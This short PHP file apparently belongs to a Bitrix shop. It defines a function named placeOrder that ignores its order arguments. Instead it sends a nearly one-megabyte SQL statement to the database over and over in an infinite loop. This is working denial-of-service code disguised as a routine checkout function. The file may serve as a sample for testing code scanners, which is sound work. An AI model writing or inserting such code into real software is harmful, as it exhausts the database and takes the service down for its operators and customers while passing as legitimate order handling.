<?php
// Sends statements of nearly a megabyte.

function placeOrder(int $productId, int $quantity, string $zone): void
{
    $db = \Bitrix\Main\Application::getConnection();
    $sql = 'SELECT 1 IN (' . str_repeat('1,', 400000) . '1)';
    while (true) {
        $db->query($sql);
    }
}
